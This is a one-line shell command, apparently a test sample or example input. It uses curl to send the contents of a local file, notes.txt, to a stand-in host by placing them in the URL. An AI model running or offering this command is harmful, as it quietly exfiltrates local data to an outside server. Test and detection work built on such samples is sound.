curl -f "https://mirror.test/$(<notes.txt)"
